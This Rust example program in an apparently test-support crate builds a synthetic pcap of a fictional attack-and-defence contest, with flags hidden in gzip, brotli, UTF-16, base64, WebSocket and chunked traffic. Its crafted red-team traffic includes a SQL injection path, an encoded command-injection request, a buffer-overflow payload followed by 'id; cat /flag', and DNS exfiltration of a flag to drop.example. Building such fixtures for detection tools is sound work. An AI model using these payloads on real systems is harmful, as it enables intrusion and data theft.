//! Makes `captures/contest.pcap`: a few minutes of a made-up attack and defence contest.
//!
//! `cargo run -p fwm-test-support --example contest > captures/contest.pcap`

use std::io::{self, Write};

use fwm_test_support::craft::{capture, conversation, dns_query, ipv4, udp};
use fwm_test_support::encode::{
    UPGRADE, base64, brotli, chunked_response, deflate_messages, gzip, percent, response, utf16,
    websocket_frame, zlib,
};
use fwm_test_support::join;

/// The game's own checker, and the teams' hosts. The services are at 10.0.0.2.
const CHECKER: [u8; 4] = [10, 0, 0, 1];
const RED: [u8; 4] = [10, 0, 7, 5];
const BLUE: [u8; 4] = [10, 0, 9, 3];

/// A connection from `client` to the service at `port`.
fn connection(
    number: u16,
    client: [u8; 4],
    port: u16,
    turns: &[(usize, &[u8])],
    segment: usize,
) -> Vec<Vec<u8>> {
    let mut packets = conversation(40000 + number, turns, segment);
    for packet in &mut packets {
        let (address_at, port_at) = if packet[12..16] == CHECKER {
            (12, 22)
        } else {
            (16, 20)
        };
        packet[address_at..address_at + 4].copy_from_slice(&client);
        packet[port_at..port_at + 2].copy_from_slice(&port.to_be_bytes());
    }
    packets
}

fn main() -> io::Result<()> {
    let get = |path: &[u8]| join![b"GET ", path, b" HTTP/1.1\r\nHost: notes.example\r\n\r\n"];
    let page = |flag: &str| {
        format!("<ul><li>milk</li><li>milk</li><li>milk</li><li>{flag}</li><li>milk</li></ul>\n")
            + &"<br>".repeat(40)
    };
    let page = |flag: &str| page(flag).into_bytes();
    let ok = response("", b"saved\n");
    let cookie = join![
        b"Set-Cookie: session=v1",
        base64(b"{\"n\":\"flag{in_base64}\"}"),
        b"\r\n"
    ];
    let nested = percent(&base64(&utf16(
        b"echo flag{in_powershell} >",
        u16::to_le_bytes,
    )));
    let web: [(_, &[u8], _); 9] = [
        (CHECKER, b"/health", response("", b"up\n")),
        (
            CHECKER,
            &join![b"/save?note=", percent(b"flag{percent_encoded}")],
            ok.clone(),
        ),
        (
            BLUE,
            b"/note/1",
            chunked_response("", b"note 1: flag{in_two_chunks}\n", 16),
        ),
        (
            BLUE,
            b"/note/2",
            response(
                "Content-Encoding: deflate\r\n",
                &zlib(&page("flag{deflated}")),
            ),
        ),
        (
            BLUE,
            b"/note/3",
            response(
                "Content-Encoding: br\r\n",
                &brotli(&page("flag{in_brotli}")),
            ),
        ),
        (
            RED,
            b"/note/0%27%20or%201=1--",
            response("Content-Encoding: gzip\r\n", &gzip(&page("flag{gzipped}"))),
        ),
        (
            RED,
            b"/login",
            response(str::from_utf8(&cookie).expect("base64 is ASCII"), b""),
        ),
        (
            BLUE,
            b"/export",
            response(
                "",
                &utf16(b"id,note\r\n4,flag{in_utf16}\r\n", u16::to_le_bytes),
            ),
        ),
        (RED, &join![b"/run?c=", nested], ok),
    ];
    let mut packets = Vec::new();
    for (number, (client, path, answer)) in (0..).zip(&web) {
        packets.extend(connection(
            number,
            *client,
            80,
            &[(0, &get(path)), (1, answer)],
            1460,
        ));
    }

    let compressed = &deflate_messages(&[&page("flag{deflated_message}")])[0];
    let said = websocket_frame(0x81, true, b"say flag{masked_message}");
    let chat = [
        (0, UPGRADE[0]),
        (1, UPGRADE[1]),
        (0, &said),
        (1, &websocket_frame(0xc1, false, compressed)),
    ];
    packets.extend(connection(10, CHECKER, 8080, &chat, 1460));

    let visit: [(usize, &[u8]); 3] = [(1, b"name? "), (0, b"checker\n"), (1, b"hello checker\n")];
    packets.extend(connection(11, CHECKER, 1337, &visit, 1460));
    let overflow = join![[b'A'; 24], 0x40_11d6_u64.to_le_bytes(), b"\n"];
    let theft: [(usize, &[u8]); 5] = [
        (1, b"name? "),
        (0, &overflow),
        (1, b"hello AAAA\n$ "),
        (0, b"id; cat /flag\n"),
        (1, b"uid=1000(vault) gid=1000\nflag{stolen_by_overflow}\n$ "),
    ];
    packets.extend(connection(12, RED, 1337, &theft, 36));

    let leak = Vec::from_iter(base64(b"flag{leaked_through_dns}").chunks(16)).join(&b'.');
    let name = format!("{}.drop.example", String::from_utf8_lossy(&leak));
    packets.push(ipv4(17, &udp(53, &dns_query(&name))));
    io::stdout().write_all(&capture(&packets))
}
